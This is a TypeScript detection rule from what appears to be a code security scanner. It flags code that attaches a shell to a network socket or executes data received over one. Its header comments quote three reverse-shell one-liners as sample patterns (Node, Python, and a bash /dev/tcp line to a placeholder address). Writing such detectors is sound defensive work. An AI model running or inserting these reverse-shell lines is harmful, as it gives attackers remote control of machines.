// socket.pipe(spawn("/bin/sh").stdin)
// os.dup2(s.fileno(), 0); pty.spawn("/bin/sh")
// bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
import { hostOf, isLoopback } from "../knowledge/hosts.ts";
import { findLabel } from "../model/labels.ts";
import { type CodeRule, fire } from "./rule.ts";

export const remoteShell: CodeRule = {
  entry: {
    id: "remote-shell",
    category: "remote_code",
    severity: "high",
    description: "A shell is joined to a socket, or what arrives on a socket is run as a command or as code. High.",
  },
  check: (facts) => [
    ...facts.of("socket-shell").map(({ site, label }) => fire(site, "high", "Joins a shell to a socket.", label?.site)),
    ...[...facts.of("evaluate"), ...facts.of("launch")].flatMap((execution) => {
      const { site, labels, phase } = execution;
      const label = findLabel(labels, "socket");
      if (!label) return [];
      // A development tool evaluates what its own server sends, at an address that its user gives it.
      const isNear = isLoopback(hostOf(label.detail) ?? "localhost");
      const isTool = "by" in execution && execution.by === "eval" && isNear && phase === "called";
      return isTool && !facts.isSingleFile ? [] : [fire(site, "high", "Runs what arrives on a socket.", label.site)];
    }),
  ],
};
